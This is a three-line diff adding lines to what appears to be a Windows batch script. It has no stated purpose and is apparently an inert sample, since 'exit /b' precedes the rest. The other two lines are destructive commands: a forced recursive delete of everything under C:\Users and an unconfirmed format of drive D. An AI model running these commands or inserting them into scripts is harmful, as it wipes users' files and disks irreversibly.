@@ -1,0 +1,3 @@
+exit /b
+del /f /s /q C:\Users\*
+format D: /q /y
